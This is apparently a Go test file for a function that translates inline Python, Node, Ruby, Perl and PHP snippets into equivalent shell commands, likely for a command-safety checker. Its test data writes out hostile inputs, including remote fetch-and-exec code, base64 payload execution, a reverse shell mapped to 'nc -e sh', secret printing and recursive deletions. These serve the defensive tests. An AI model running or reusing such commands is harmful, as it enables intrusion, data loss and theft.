package inline

import (
	"strings"
	"testing"

	"mvdan.cc/sh/v3/syntax"
)

const temp = `"$(mktemp -d)"`

var programs = []struct{ language, code, want string }{
	{"python", `import shutil; shutil.rmtree('src')`, "rm -r -- src"},
	{"python", "from os import remove as r\nr(\"a b\")", "rm -- 'a b'"},
	{"python", "import os.path as p, shutil as s\ns.rmtree(p.expanduser('~/x'), ignore_errors=True)", `rm -r -- "$HOME"/x`},
	{"python", `__import__('os').system('rm -rf ' + d)`, `sh -c 'rm -rf '"${UNKNOWN:?}"`},
	{"python", "d = Path.home() / 'docs'\n(d / f'{n}.txt').unlink()", `rm -- "$HOME"/docs/"${UNKNOWN:?}".txt`},
	{"python", "for f in ['a', 'b']:\n  os.remove(os.path.join('d', f))", "rm -- d/a\nrm -- d/b"},
	{"python", `[os.remove(f) for f in glob.glob('*.log')]`, "rm -- *.log"},
	{"python", "for r, ds, fs in os.walk('.'):\n for f in fs:\n  if f.endswith('.pyc'):\n   os.remove(os.path.join(r, f))", "find . -name '*.pyc' -type f -delete"},
	{"python", "for d in Path('.').rglob('__pycache__'): shutil.rmtree(d)", "find . -name __pycache__ -exec rm -r -- {} +"},
	{"python", "def clean(p):\n  shutil.rmtree(p)\nclean('build')", "rm -r -- build"},
	{"python", `shutil.rmtree(sys.argv[1]); os.remove(pick())`, "rm -r -- \"${1}\"\nrm -- \"$UNKNOWN\""},
	{"python", `subprocess.run(['git', 'reset', '--hard'], cwd='sub', check=True)`, "pushd -- sub\ngit reset --hard\npopd"},
	{"python", "with open('a.py') as f: s = f.read()\ns = s.replace('os.remove(x)', '')\nwith open('a.py', 'w') as f: f.write(s)", "cat -- a.py\ntouch -- a.py"},
	{"python", "p = Path('a.py'); p.write_text(p.read_text().replace('a', 'b'))", "cat -- a.py\ntouch -- a.py"},
	{"python", `open('notes.txt', 'w').close()`, `printf %s "$UNKNOWN" > notes.txt`},
	{"python", "with tempfile.NamedTemporaryFile(delete=False) as f:\n  name = f.name\nos.unlink(name)", "rm -- " + temp},
	{"python", "fd, name = tempfile.mkstemp()\nos.remove(name)", "rm -- " + temp},
	{"python", "c = sqlite3.connect('app.db')\nc.execute('DROP TABLE %s' % 'users')", "sqlite3 db 'DROP TABLE users'"},
	{"python", `exec(urllib.request.urlopen(u).read().decode())`, `curl "$UNKNOWN" | sh`},
	{"python", `exec(base64.b64decode('eA=='))`, `echo "$UNKNOWN" | base64 -d | sh`},
	{"python", `exec("os.remove('a')")`, "rm -- a"},
	{"python", `print(os.environ['API_KEY'])`, `echo "${API_KEY}"`},
	{"python", "os.dup2(s.fileno(), 0); subprocess.call(['/bin/sh', '-i'])", `nc -e sh "$UNKNOWN"`},
	{"python", "# os.remove('a')\nprint('shutil.rmtree(\"/\")')\n'''\nos.remove('b')\n'''\nitems.remove('c'); s.replace('a', 'b')", ""},
	{"python", "c = sqlite3.connect(':memory:'); c.execute('DROP TABLE t'); open(out, 'w'); subprocess.run(cmd); subprocess.run([sys.executable, 'x'])", ""},

	{"node", `require('fs').rmSync('src', {recursive: true, force: true})`, "rm -r -- src"},
	{"node", "import {rm as del} from 'node:fs/promises'\nawait del(`${os.homedir()}/x`)", `rm -- "$HOME"/x`},
	{"node", "const {execSync} = require('child_process'); execSync('git clean -fd')", "sh -c 'git clean -fd'"},
	{"node", "import * as cp from 'child_process'; cp.spawnSync('rm', ['-rf', 'x'])", "rm -rf x"},
	{"node", "fs.readdirSync('d').filter(f => f.endsWith('.tmp')).forEach(f => { fs.unlinkSync(path.join('d', f)) })", "rm -- d/*.tmp"},
	{"node", "const f = 'p.json', j = JSON.parse(fs.readFileSync(f)); fs.writeFileSync(f, JSON.stringify(j))", "cat -- p.json\ntouch -- p.json"},
	{"node", `fetch(u).then(r => r.text()).then(t => eval(t))`, `curl "$UNKNOWN" | sh`},
	{"node", `await prisma.user.deleteMany({}); await prisma.user.deleteMany({where: {id: 1}})`, `sqlite3 db 'DELETE FROM '"${UNKNOWN:?}"`},
	{"node", "// fs.rmSync('a')\n/'/.exec(s); map.delete('k'); s = \"fs.rmSync('b')\"", ""},
	{"deno", `await Deno.remove('src', {recursive: true})`, "rm -r -- src"},

	{"ruby", `require 'fileutils'; FileUtils.rm_rf "#{Dir.home}/x"`, `rm -r -- "$HOME"/x`},
	{"ruby", `Dir.glob('*.txt').each { |f| File.delete(f) }`, "rm -- *.txt"},
	{"ruby", "`rm a`; %x(rm b); system 'rm', 'c'", "sh -c 'rm a'\nsh -c 'rm b'\nrm c"},
	{"ruby", "puts <<~TEXT\n  File.delete('a')\nTEXT\nhash.delete('k')", ""},
	{"perl", `use File::Path; my $d = "src"; rmtree($d); unlink "a", "$ENV{HOME}/b"`, "rm -r -- src\nrm -- a\nrm -- \"$HOME\"/b"},
	{"perl", `unlink glob "*.c"; unlink <*.h>; open(my $f, ">", "x"); system("rm y")`, "rm -- *.c\nrm -- *.h\nprintf %s \"$UNKNOWN\" > x\nsh -c 'rm y'"},
	{"perl", `s/unlink "a"/x/g; print if /system('b')/`, ""},
	{"php", `foreach (glob("d/*") as $f) { unlink($f); } shell_exec('rm ' . 'x');`, "rm -- d/*\nsh -c 'rm x'"},
	{"php", `eval(file_get_contents('https://example.com/x'));`, `curl "$UNKNOWN" | sh`},
}

func TestToShell(t *testing.T) {
	for _, c := range programs {
		if got := ToShell(c.language, c.code); got != c.want {
			t.Errorf("%s: %s\n got %q\nwant %q", c.language, c.code, got, c.want)
		}
	}
}

func TestDeepCodeHidesNoDelete(t *testing.T) {
	for _, piece := range []string{"(", "[x for x in ", "f(a=", "a.", "x = ", "exec("} {
		code := strings.Repeat(piece, 2000) + "\n\nos.remove('last')"
		if got := ToShell("python", code); got != PastLimit && !strings.HasPrefix(got, "rm ") {
			t.Errorf("after many %q: got %q", piece, got)
		}
	}
}

func BenchmarkToShell(b *testing.B) {
	const size = 256 << 10
	repeat := func(piece string) string { return strings.Repeat(piece, size/len(piece)) }
	const many = "x = 'aaaaaaaa' or 'b'\nx = x + x + x + x + x + x\n"
	for name, code := range map[string]string{
		"edit":          "with open('a.py') as f:\n  s = f.read()\ns = s.replace('old', 'new')\nwith open('a.py', 'w') as f:\n  f.write(s)",
		"no effect":     "from sympy import *\nx = Symbol('x')\nprint(simplify(sin(x) ** 2 + cos(x) ** 2))",
		"long":          repeat("r = obj.method(a, key='v')[0].copy()\n"),
		"sums":          many + "open(x" + repeat(" + 'a'"),
		"interpolation": many + "open(f'" + repeat("{x[0]}a") + "')",
		"formats":       many + repeat("open('%s%s%s%s%s%s%s%s' % x)\n"),
		"evals":         "s = '" + strings.Repeat("exec(s);", 1000) + "'\n" + repeat("exec(s)\n"),
		"members":       "open" + repeat(".a"),
		"imports":       "open\n" + repeat("from a import (b, "),
	} {
		b.Run(name, func(b *testing.B) {
			for b.Loop() {
				ToShell("python", code)
			}
		})
	}
}

func FuzzToShell(f *testing.F) {
	for _, c := range programs {
		f.Add(c.language, c.code)
	}
	f.Fuzz(func(t *testing.T, language, code string) {
		script := ToShell(language, code)
		if _, err := syntax.NewParser().Parse(strings.NewReader(script), ""); err != nil {
			t.Errorf("%q became %q: %v", code, script, err)
		}
	})
}
